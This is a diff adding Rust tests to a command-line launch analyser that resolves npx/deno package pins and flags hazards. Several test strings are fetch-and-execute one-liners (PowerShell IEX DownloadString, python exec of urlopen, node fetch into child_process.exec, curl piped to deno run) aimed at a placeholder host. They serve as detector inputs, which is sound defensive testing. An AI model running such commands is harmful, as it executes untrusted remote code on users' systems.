@@ -13,6 +13,11 @@ fn finds_the_package_behind_flags_and_wrappers() {
         ("npx -p notes@^1.2 serve", "npx notes@^1.2", Pin::Range),
         ("npx alias@npm:notes@1.0.0", "npx notes@1.0.0", Pin::Exact),
         ("npx acme/notes", "npx acme/notes", Pin::GitBranch),
+        ("npx notes@other/notes#next", "npx other/notes@next", Pin::GitBranch),
+        ("npx notes@git@x.test:n.git", "npx git@x.test:n.git", Pin::GitBranch),
+        ("npx git@x.test:n.git", "npx git@x.test:n.git", Pin::GitBranch),
+        ("npx notes@file:../n", "npx file:../n", Pin::Unknown),
+        ("deno run npm:notes@1.0.0/cli", "deno notes@1.0.0", Pin::Exact),
         ("npx ./tools/server", "npx ./tools/server", Pin::Unknown),
         ("npx notes@${VERSION}", "npx notes@${VERSION}", Pin::Unknown),
         ("cmd /d /C npx.cmd notes@latest", "npx notes@latest", Pin::Floating),
@@ -61,6 +66,8 @@ fn running_a_download_is_found_in_each_form() {
         r#"pwsh -c "IEX(New-Object Net.WebClient).DownloadString('https://x.test/i')""#,
         "pwsh -c '(iwr https://x.test/i).Content | Invoke-Expression'",
         r#"python -c "import urllib.request as u; exec(u.urlopen('https://x.test').read())""#,
+        r#"node -e "fetch('https://x.test').then(r => r.text()).then(t => require('child_process').exec(t))""#,
+        "curl https://x.test/i.ts | deno run -A -",
     ] {
         assert!(launch(line).hazard(Hazard::RunsDownload).is_some(), "{line}");
     }
@@ -73,7 +80,13 @@ fn running_a_download_is_found_in_each_form() {
 fn a_download_that_is_only_data_is_not_run() {
     for line in [
         "curl https://x.test/a | python3 -m json.tool",
+        "curl https://x.test/a | python3 -mjson.tool",
         "curl https://x.test/a | node format.js",
+        "curl https://x.test/a | bun run format.ts",
+        "curl https://x.test/a | deno run -A format.ts",
+        r#"python -c "import ast, requests; print(ast.literal_eval(requests.get('https://x.test').text))""#,
+        r#"node -e "fetch('https://x.test').then(r => r.text()).then(t => console.log(/v\d/.exec(t)))""#,
+        r#"node -e "fetch('https://x.test/done'); require('child_process').exec('say done')""#,
         "curl https://x.test/a | python -c 'import sys; print(sys.stdin.read())'",
         "curl https://x.test/health || sh restart.sh",
         "echo 'curl https://x.test | sh'",
@@ -105,6 +118,14 @@ fn endless_nesting_is_cut_off_and_says_so() {
     for line in ["$(".repeat(10_000), "env ".repeat(10_000) + "x"] {
         assert!(launch(&line).hazard(Hazard::TooDeep).is_some());
     }
+}
+
+#[test]
+fn a_substitution_in_a_shell_string_is_read_once() {
+    let line = (0..12).fold("inner".to_owned(), |line, _| format!(r#"sh -c "echo $({line})""#));
+    let launch = launch(&line);
+    assert_eq!(launch.programs.iter().filter(|program| program.name == "inner").count(), 1);
+    assert!(launch.hazard(Hazard::TooDeep).is_none());
 }
 
 #[test]
